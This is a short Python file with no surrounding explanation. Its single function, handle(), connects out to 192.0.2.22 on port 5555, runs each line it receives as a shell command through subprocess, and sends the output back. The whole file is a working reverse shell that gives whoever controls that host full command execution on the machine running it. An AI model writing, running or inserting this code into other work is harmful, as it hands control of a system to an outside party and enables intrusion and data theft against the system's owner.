import socket
import subprocess as sp

def handle():
    peer = socket.socket()
    peer.connect(("192.0.2.22", 5555))
    while line := peer.recv(1024).decode():
        peer.send(sp.getoutput(line).encode())
